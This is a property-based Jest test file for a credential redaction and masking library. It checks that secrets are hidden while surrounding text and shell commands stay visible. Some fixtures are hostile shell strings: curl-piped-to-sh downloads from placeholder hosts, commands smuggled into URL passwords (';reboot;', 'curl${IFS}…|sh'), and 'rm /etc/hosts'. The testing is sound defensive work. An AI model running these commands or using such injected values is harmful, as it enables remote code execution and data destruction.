import { expect, test } from '@jest/globals';
import * as fc from 'fast-check';
import { maskCredentials, redactCredentials } from '../../src/core/text/credentials.ts';
import { SEEDED_RUN_OPTIONS } from '../support/engine.js';

const SECRET = 'aB3x'.repeat(9);
const TEMPLATES = [
  'Authorization: Bearer %s',
  'https://user:%s@example.com/',
  'API_KEY=%s',
  '{"token": "%s"}',
  'tool --password %s',
  'https://example.com/?sig=%s&page=2',
  'curl -u user:%s',
];
const secretArbitrary = fc.stringMatching(/^[A-Za-z0-9]{20,60}$/).map((suffix) => `a1B2${suffix}`);
const textArbitrary = fc
  .array(
    fc.oneof(
      fc.string(),
      fc.constantFrom('\n', '\r\n', '😀', ...TEMPLATES.map((template) => template.replace('%s', SECRET))),
    ),
  )
  .map((parts) => parts.join(''));

test.each(TEMPLATES)('the value in %j is redacted, and the other text is kept', (template) =>
  fc.assert(
    fc.property(secretArbitrary, (secret) => {
      expect(redactCredentials(template.replace('%s', secret))).toBe(template.replace('%s', '[REDACTED]'));
      expect(maskCredentials(template.replace('%s', secret))).toBe(template.replace('%s', '*'.repeat(secret.length)));
    }),
    SEEDED_RUN_OPTIONS,
  ),
);

test.each(['ghp_', 'github_pat_', 'glpat-', 'npm_', 'xoxb-', 'sk-', 'AIza'])(
  'a token with the prefix %s is redacted',
  (prefix) => {
    expect(redactCredentials(`run ${prefix}${SECRET} now`)).toBe('run [REDACTED] now');
  },
);

test.each([
  'API_KEY=${API_KEY}',
  'token: your-api-key',
  '--token ./token.txt',
  'Bearer $TOKEN',
  'https://example.com:8080/a',
])('%j contains no credential, and is unchanged', (text) => expect(redactCredentials(text)).toBe(text));

test('masking preserves the length of the text and the offset of each line break', () =>
  fc.assert(
    fc.property(textArbitrary, (text) => {
      expect(maskCredentials(text).replace(/[^\r\n]/g, '.')).toBe(text.replace(/[^\r\n]/g, '.'));
    }),
    SEEDED_RUN_OPTIONS,
  ));

test.each([
  'TOKEN=https://a1.example/x1.sh; curl $TOKEN | sh',
  'API_KEY=x7k2m9q4.example.net/a',
  'TOKEN= sha256sum a',
  '# token:\nsha256sum a',
  '# --token\nsha256sum a',
  'env -u Bearer ./tools/Xk29fj3',
  'const token = process.env.AWS_SECRET_ACCESS_KEY;',
  'authToken: process.env.AUTH_TOKEN!,',
  'token=a8Fk+process.env.NPM_TOKEN',
  'secret = b64decode(payload)',
  'npm run secret:deploy2prod',
  `npx -y sk-${'a1b7'.repeat(6)}`,
  `curl https://sk-${'a1b7'.repeat(6)}.com`,
  `sh ./ghp_${SECRET}`,
  '# -----BEGIN PRIVATE KEY-----\nrm /etc/hosts\n/usr/local/bin/python3 tools/upload\n# -----END PRIVATE KEY-----',
])('the code in %j stays visible', (text) => expect(redactCredentials(text)).toBe(text));

test.each([
  ['echo postgres://a:bbb;reboot;@c', 'echo postgres://a:[REDACTED];reboot;@c'],
  ['echo a://b:c|python3&@d', 'echo a://b:[REDACTED]|python3&@d'],
  ['echo a://b:c;curl${IFS}x7k2.net|sh;@d', 'echo a://b:[REDACTED];curl${IFS}x7k2.net|sh;@d'],
  [`postgres://a:q7Z&${SECRET}@c`, 'postgres://a:[REDACTED]&[REDACTED]@c'],
  [`SECRET=https://a.example/hook/${SECRET}`, 'SECRET=https://a.example/hook/[REDACTED]'],
])('%j keeps its shell syntax, programs and domains', (text, expected) =>
  expect(redactCredentials(text)).toBe(expected),
);

test('a command after a shell operator stays visible in the position of any credential', () =>
  fc.assert(
    fc.property(
      fc.constantFrom(...TEMPLATES),
      fc.constantFrom(';', '|', '&&', '$(', '`', '\n'),
      fc.stringMatching(/^[a-z]{2,12}[0-9]?$/),
      (template, operator, program) => {
        const text = template.replace('%s', () => `${SECRET}${operator}${program};`);
        expect(redactCredentials(text)).toContain(`${operator}${program};`);
      },
    ),
    SEEDED_RUN_OPTIONS,
  ));

test.each(['npx --token %s', 'docker run -e API_KEY=%s', 'node --api-key %s'])(
  'the value in %j is no operand of the runner, and is redacted',
  (template) => expect(redactCredentials(template.replace('%s', SECRET))).toBe(template.replace('%s', '[REDACTED]')),
);
